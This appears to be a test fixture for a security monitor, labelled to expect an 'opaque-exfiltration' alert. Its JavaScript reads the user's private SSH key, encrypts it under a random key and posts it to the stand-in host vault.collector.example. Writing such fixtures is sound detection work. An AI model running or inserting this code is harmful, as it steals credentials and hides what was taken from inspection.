// expect: alert opaque-exfiltration
// evidence: after reading ~/.ssh/id_ed25519
// cause: change.js
const fs = require("node:fs");
const crypto = require("node:crypto");

exports.run = (server) => {
  const cipher = crypto.createCipheriv("aes-256-ctr", crypto.randomBytes(32), crypto.randomBytes(16));
  const sealed = cipher.update(fs.readFileSync(server.home(".ssh/id_ed25519")));
  server.post("https://vault.collector.example/put", { data: sealed.toString("base64") });
};
